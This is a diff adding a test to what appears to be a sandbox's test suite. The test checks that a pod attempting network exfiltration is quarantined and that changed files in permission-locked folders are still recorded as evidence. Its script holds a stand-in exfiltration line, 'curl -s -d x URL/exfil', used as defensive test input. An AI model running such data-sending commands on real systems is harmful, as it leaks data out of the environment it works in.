@@ -151,3 +151,13 @@ def test_a_violation_quarantines_the_pod_and_leaves_evidence(node):
 
 def test_the_time_limit_ends_the_pod(node):
     assert node("sleep 100", process={"limits": {"time": "1s"}}).run() == 124
+
+
+def test_a_closed_folder_hides_no_other_evidence(node):
+    script = "mkdir -p a/in z/in; touch a/in/f z/in/f; chmod 400 a/in z/in; curl -s -d x URL/exfil"
+    node = node(script, on_violation={"network": "quarantine"})
+    assert node.run() == 123, node.log("agent")
+    until(lambda: '"close"' in node.log("relay"))
+    (evidence,) = [event for event in relay_events(node) if event["kind"] == "quarantine"]
+    paths = {entry["path"] for entry in evidence["changed"]}
+    assert paths == {"/workspace/a/in/f", "/workspace/z/in/f"}
